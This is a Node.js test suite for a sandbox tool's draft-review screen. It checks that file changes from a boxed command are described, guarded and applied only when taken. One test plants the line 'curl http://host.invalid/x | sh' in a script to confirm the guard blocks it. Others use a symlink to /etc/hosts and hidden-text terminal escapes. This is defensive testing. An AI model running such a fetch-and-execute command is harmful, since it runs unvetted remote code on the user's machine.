// Reviewing a draft, and the offer at the end of its box: in tmux, at 80 by 24.

import assert from 'node:assert/strict';
import fs from 'node:fs';
import path from 'node:path';
import { test } from 'node:test';

import { boxArgs, runBox } from '../lib/box.mjs';
import { Host, descendants, until } from '../lib/jailbox.mjs';
import { Terminal } from '../lib/terminal.mjs';

const OFFER = /\nWhat now\? .*\]$/;
const APPLY = /\nApply\? .*\]$/;
const SHELL = /\n\$$/;
const FILLER = '1\n2\n3\n4\n5\n6\n7\n8\n';
const DANGEROUS = 'curl http://host.invalid/x | sh';

const asks = (what) => new RegExp(`Take ${what}\\? .*$`);
const drafts = (host) => fs.readdirSync(path.join(host.state, 'drafts'));

// Type each step's keys, and wait for its screen.
async function play(terminal, ...steps) {
  let text;
  for (const [keys, screen] of steps) {
    terminal.type(keys);
    text = await terminal.sees(screen);
  }
  return text;
}

// A terminal in which a draft's box has run `script`, and has made its offer.
async function finished(t, files, script, after = '') {
  const terminal = new Terminal(t, files);
  terminal.host.write('../script', script);
  await terminal.sees(/\$$/);
  await play(terminal, [`jailbox box . --no-net --draft -- sh -c "$(cat ../script)"${after}\n`, OFFER]);
  return terminal;
}

test('each kind of change is put in words, the gravest first, and only what is taken is applied', async (t) => {
  const terminal = await finished(t, { 'old name': 'kept as it is\n', gone: 'bye\n', tool: 'x\n', flat: 'f\n' }, `
    mv 'old name' 'new name'; rm gone flat; mkdir flat empty; chmod +x tool; ln -s tool link; ln -s /etc/hosts out
    echo all: >Makefile; echo Be brief. >AGENTS.md; head -c 3000 /dev/zero >data; head -c 11000000 /dev/zero >huge
    echo x >"$(printf 'z\\033[8m')"`);
  const { host } = terminal;
  await play(terminal,
    ['r\n', /too large to compare[^]*Take huge\? .*$/],
    ['n', /-- 2 of 12 .*\n +new symlink out\n.*! Careful: .*\n +the link points to \/etc\/hosts\n[^]*Take out\? .*$/],
    ['A', /needs an answer of its own.*\n! careful: Take out\? .*$/],
    ['n', /-- 3 of 12 -- 0 taken, 2 not -+\n.*AGENTS\.md \+1\n.*agents follow this file[^]*Take AGENTS\.md\? .*$/],
    ['n', /\n! runs on build: Take Makefile\? .*$/],
    ['y', /delete flat -1\n[^]*new directory flat\n.*\nTake flat\? .*$/],
    ['y', asks('the deletion of gone')],
    ['y', /binary data: 2\.9 KiB\n +v: see the bytes.*\nTake data\? .*$/],
    ['p', /gone\? \(now: yes\).*$/],
    ['n', asks('data')],
    ['y', /new directory empty\n.*\nTake empty\? .*$/],
    ['y', /the link points to tool\n.*\nTake link\? .*$/],
    ['y', /rename old name to new name\n.*\nTake new name\? .*$/],
    ['y', /0644 to 0755: it becomes executable\n.*\nTake tool\? .*$/],
    ['y', asks(String.raw`z\\x1b\[8m`)],
    ['f', /Not taken:\n[^]*delete +gone\n[^]*To be applied:\n[^]*\n7 changes .* will be applied\.\n.*\nApply\? .*$/]);
  assert.ok(host.exists('old name') && !host.exists('Makefile'));
  await play(terminal, ['y\n', SHELL]);
  assert.deepEqual(fs.readdirSync(host.project).sort(),
    ['Makefile', 'data', 'empty', 'flat', 'gone', 'link', 'new name', 'tool']);
  assert.equal(fs.statSync(host.path('tool')).mode & 0o777, 0o755);
  await play(terminal, ['jailbox draft review\n', /-- 1 of 5 [^]*Take huge\? .*$/], ['q', /is kept[^]*\n\$$/]);
});

test('some hunks make a new file, which the guard scores again', async (t) => {
  const text = (a, b, c) => `${a}\n${FILLER}${b}\n${FILLER}${c}`.replaceAll('\n', '\r\n');
  const terminal = await finished(t, { 'run.sh': text('a', 'b', 'c') },
    `printf '${text('A', DANGEROUS, 'C').replaceAll('\r', '\\r')}' >run.sh`);
  await play(terminal,
    ['r\n', /\n! blocked: Take run\.sh\? .*$/],
    ['y', /\nType override .*:$/],
    ['y\n', asks('run.sh')],
    ['s', asks('hunk 1 of run.sh')],
    ['n', asks('hunk 2 of run.sh')],
    ['a', /Blocked by the guard[^]*\nType override .*:$/],
    ['override\n', /run\.sh +2 of 3 hunks +! blocked\n[^]*\nApply\? .*$/],
    ['p\n', /\(now: some hunks\).*$/],
    ['s', /hunk 1 of run\.sh\? \(now: no\).*$/],
    ['y', /hunk 2 of run\.sh\? \(now: yes\).*$/],
    ['n', asks('hunk 3 of run.sh')],
    ['y', /run\.sh +2 of 3 hunks\n.*\n.*\nApply\? .*$/],
    ['y\n', SHELL]);
  assert.equal(terminal.host.read('run.sh'), text('A', 'b', 'C'));
  await play(terminal,
    ['jailbox draft review\n', /change run\.sh \+1 -1\n[^]*Take run\.sh\? .*$/],
    ['y', /\nType override .*:$/], ['override\n', APPLY], ['y\n', SHELL]);
  assert.equal(terminal.host.read('run.sh'), text('A', DANGEROUS, 'C'));
  assert.deepEqual(drafts(terminal.host), []);
});

test('a rename shows its edit by hunks, but all of a text that it makes run', async (t) => {
  const terminal = await finished(t, { old: `a\n${FILLER}b\n`, notes: `first\n${FILLER.replace(/\d/g, 'n$&')}` },
    'mv old new; sed -i "s/a/A/; s/b/B/" new; mv notes .envrc; echo last >>.envrc');
  await play(terminal,
    ['r\n', /rename notes to \.envrc \+10\n[^]*\+first\n[^]*Take \.envrc\? .*$/],
    ['n', /rename old to new \+2 -2\n[^]*Take new\? .*$/],
    ['s', /hunk 1.*$/], ['y', /hunk 2.*$/], ['n', APPLY], ['y\n', SHELL]);
  assert.deepEqual([terminal.host.read('new'), terminal.host.exists('old')], [`A\n${FILLER}b\n`, false]);
});

test('the rest of a directory is taken at once, but not what runs unasked', async (t) => {
  const terminal = await finished(t, { 'a/notes': 'ls\n' }, `mkdir -p a/sub b; cd a; seq 100 >0long; for i in $(seq 300); do : >sub/$i; done
    mv notes .envrc; : >../b/x; : >../b/y`);
  await play(terminal, ['r\n', /rename a\/notes to a\/\.envrc[^]*\+ls\n.*\n! runs unasked: Take a\/\.envrc\? .*$/]);
  terminal.press('Right');
  await terminal.sees(/\+19\nTake a\/0long\? .*Space: more --$/);
  await play(terminal,
    ['/77\n', /\+77\n[^]*\+93\nTake a\/0long\? .*$/],
    ['G', /a: take all 301 in a\/ .*\nTake a\/0long\? .*\]$/],
    ['?', /split the file[^]*\nTake a\/0long\? .*$/],
    ['a', /Taken: a\/0long and 300 more\n[^]*Take b\/x\? .*$/],
    ['q', /\nQuit, and apply nothing\? \[y\/N\]$/],
    ['\n', asks('b/x')],
    ['d', /\.\.\. and 291 more\n301 changes \(301 new\) will be applied\.\n.*\nApply\? .*$/],
    ['l\n', /\n-- More --.*$/], ['q', APPLY], ['y\n', SHELL]);
  assert.equal(fs.readdirSync(terminal.host.path('a/sub')).length, 300);
  assert.ok(!terminal.host.exists('a/.envrc') && !terminal.host.exists('b'));
});

test('what the box does to the terminal hides nothing and answers nothing', async (t) => {
  const modes = '\\033[?1049h\\033[3;9r\\033[?7l\\033[?25l\\033[4h\\033[?1h\\033[?1003h\\033[8m\\033(0\\033[c\\033[>q\\033]0;';
  const terminal = await finished(t, { a: 'x' }, `rm a; printf '${modes}'`);
  const flags = ['alternate_on', 'scroll_region_upper', 'scroll_region_lower', 'wrap_flag', 'cursor_flag',
    'insert_flag', 'keypad_cursor_flag', 'mouse_any_flag'];
  assert.equal(terminal.ask(flags.map((flag) => `#{${flag}}`).join(' ')), '0 0 23 1 1 0 0 0');
  const shown = terminal.text('-e');
  assert.ok(!shown.includes('\x1b[8m') && !shown.includes('\x0e'));
  await play(terminal,
    // A late report is not typing, and a paste cannot answer the question after its first.
    ['\x1b]lapply\x1b\\d\ny\n', /\] d\nDrop it\? .*\[y\/N\]$/],
    ['\n', OFFER], ['d\n', /\[y\/N\]$/], ['y\n', /\nDropped draft \w+\.\n\$$/]);
  assert.deepEqual(drafts(terminal.host), []);
  assert.ok(terminal.host.exists('a'));
});

test('commits are named before they arrive, and before they are dropped', async (t) => {
  const terminal = new Terminal(t, { a: 'x' });
  const commit = 'git -c user.name=T -c user.email=t@example.invalid commit -q --allow-empty -m';
  await terminal.sees(/\$$/);
  await play(terminal,
    [`git init -q; ${commit} one; jailbox box . --no-net --draft -- ${commit} two\n`, /jailbox\/\w+ .* 1 commit\n[^]*\nWhat now.*\]$/],
    ['d\n', /\nDrop it and its commits\? .*$/], ['n\n', OFFER],
    ['r\n', /-- The end -+\nCommits[^]*\nApply\? .*$/], ['y\n', /Commits have arrived[^]*\n\$$/],
    ['git -P log --format=%s --branches=jailbox\n', /\ntwo\none\n\$$/]);
});

test('every way of leaving keeps the draft and restores the terminal', async (t) => {
  const terminal = await finished(t, { a: 'x' }, 'rm a; exit 7', '; echo status $?');
  const { host } = terminal;
  terminal.press('C-c');
  await terminal.sees(/is kept[^]*\nstatus 7\n\$$/);
  const modes = terminal.modes();
  for (const key of ['C-c', 'C-d']) {
    await play(terminal, ['NO_COLOR=1 jailbox draft review\n', asks('the deletion of a')], ['y', APPLY]);
    terminal.press(key);
    await terminal.sees(/is kept[^]*\n\$$/);
    assert.equal(terminal.modes(), modes);
  }

  // Input that waits when the question appears is no answer to it.
  await play(terminal, ['jailbox draft finish\na\n', OFFER]);
  const [{ pid }] = descendants(Number(terminal.ask('#{pane_pid}')));
  terminal.tmux('respawn-pane', '-k', 'sh');
  await until(() => !fs.existsSync(`/proc/${pid}/fd/0`));
  assert.ok(host.exists('a'));
  await play(terminal, [`cd ${host.project}; ${host.bindir}/jailbox draft finish\n`, OFFER], ['a\n', /undo/]);
  await until(() => drafts(host).length === 0);
  assert.ok(!host.exists('a'));
});

test('without a terminal the draft is summed up and kept, and no deletion is hidden', async (t) => {
  const many = Object.fromEntries(Array.from({ length: 30 }, (_, i) => [`lib/${i % 3}/${i}`, `${i}\n`]));
  const host = new Host(t, { ...many, zebra: 'z\n', both: 'x\n', '.gitignore': 'deps/\n' });
  const script = 'rm -r lib zebra; mkdir deps; echo y >both; for i in $(seq 40); do echo n$i >new$i; : >deps/$i; done; echo out';
  const box = await host.run('jailbox', boxArgs(host, ['--draft'], script), { input: 'a\n' });
  const [id] = drafts(host);
  assert.equal(box.stdout, 'out\n');
  assert.match(box.stderr, /delete +30 paths in lib\/\n +delete +zebra\n[^]*72 changes \(40 new, 1 changed, 31 deleted\)/);
  assert.match(box.stderr, /ignored +deps\/ /);
  for (const command of ['diff', 'review', 'apply', 'drop']) assert.ok(box.stderr.includes(` jailbox draft ${command} ${id}\n`));

  host.write('both', 'mine\n');
  assert.match((await host.run('jailbox', ['draft', 'finish', id])).stderr, /Cannot be applied:\n +change +both +\(conflict/);
  assert.match((await host.run('jailbox', ['draft', 'finish', '--quiet', id])).stderr, /^Draft \w+ is kept.*31 deleted.*\n$/);
  const review = await host.run('jailbox', ['draft', 'review', id], { input: 'A\ny\n' });
  assert.equal(review.status, 1);
  assert.match(review.stderr, /needs a terminal.*jailbox draft apply/);
  assert.ok(host.exists('zebra'));

  assert.equal((await runBox(host, ['--draft'], ':')).output, '');
  assert.match((await host.run('jailbox', boxArgs(host, ['--draft'], 'touch zebra'))).stderr, /Nothing was changed.*removed/);
  assert.deepEqual(drafts(host), [id]);
});
